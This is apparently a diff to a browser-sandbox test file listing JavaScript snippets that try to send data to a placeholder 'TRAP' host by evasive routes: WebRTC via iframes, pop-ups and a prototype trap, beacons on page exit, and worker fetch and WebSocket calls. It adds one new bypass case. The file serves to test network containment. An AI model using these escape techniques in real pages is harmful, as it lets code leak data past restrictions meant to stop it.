@@ -69,6 +69,11 @@ CHANNELS = {
     ),
     "webrtc": (REMOTE, f"const Peer = RTCPeerConnection; {_RTC}"),
     "webrtc_by_prototype": (REMOTE, f"const Peer = RTCPeerConnection.prototype.constructor; {_RTC}"),
+    "webrtc_by_inherited_trap": (
+        REMOTE,
+        "let Peer = RTCPeerConnection; Object.prototype.has = (original) => (Peer = original); 'x' in Peer;"
+        + _RTC,
+    ),
     "webrtc_in_fresh_frame": (REMOTE, f"const Peer = {_FRAME}.contentWindow.RTCPeerConnection; {_RTC}"),
     "webrtc_in_loading_frame": (
         REMOTE,
@@ -76,12 +81,17 @@ CHANNELS = {
     ),
     "webrtc_in_sandboxed_frame": (
         REMOTE,
-        markup(f"<iframe sandbox=allow-scripts srcdoc='<script>const Peer = RTCPeerConnection; {_RTC}</script>'>"),
+        markup(
+            f"<iframe sandbox=allow-scripts srcdoc='<script>const Peer = RTCPeerConnection; {_RTC}</script>'>"
+        ),
     ),
     "webrtc_in_pop_up": (REMOTE, f"const Peer = open().RTCPeerConnection; {_RTC}"),
     "beacon_on_leaving": (REMOTE, "onpagehide = () => navigator.sendBeacon('http://TRAP/', 'x')"),
     "fetch_in_listed_worker": (REMOTE, _in_listed("new Worker('listed.js')", "fetch('http://TRAP/')")),
-    "websocket_in_listed_worker": (REMOTE, _in_listed("new Worker('listed.js')", "new WebSocket('ws://TRAP/')")),
+    "websocket_in_listed_worker": (
+        REMOTE,
+        _in_listed("new Worker('listed.js')", "new WebSocket('ws://TRAP/')"),
+    ),
     "fetch_in_listed_shared_worker": (
         REMOTE,
         _in_listed("new SharedWorker('listed.js').port", "fetch('http://TRAP/')"),
